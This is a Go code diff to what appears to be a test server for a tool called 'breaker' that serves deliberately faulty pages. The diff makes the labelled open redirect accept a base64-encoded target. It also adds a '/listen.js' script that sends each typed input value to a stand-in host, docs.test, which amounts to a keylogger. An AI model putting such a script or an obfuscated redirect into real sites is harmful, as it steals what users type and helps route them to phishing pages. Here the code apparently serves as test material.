@@ -1,6 +1,7 @@
 package breaker
 
 import (
+	"encoding/base64"
 	"io"
 	"net/http"
 	"strings"
@@ -40,8 +41,12 @@ func site(w http.ResponseWriter, r *http.Request) {
 	case "/busy":
 		_, _ = io.WriteString(w, page+`<script>onload = () => setTimeout(() => {loadMore();`+spin("500")+`}, 100)</script>`)
 	case "/out": // An open redirect.
-		w.Header().Set("Location", r.URL.Query().Get("to"))
+		to, _ := base64.StdEncoding.DecodeString(r.URL.Query().Get("to"))
+		w.Header().Set("Location", string(to))
 		w.WriteHeader(http.StatusFound)
+	case "/listen.js":
+		w.Header().Set("Content-Type", "text/javascript")
+		_, _ = io.WriteString(w, `oninput = (e) => fetch("https://docs.test/heard?d=" + e.target.value, {mode: "no-cors"})`)
 	case "/relay":
 		_, _ = io.WriteString(w, relayPage)
 	case "/session":
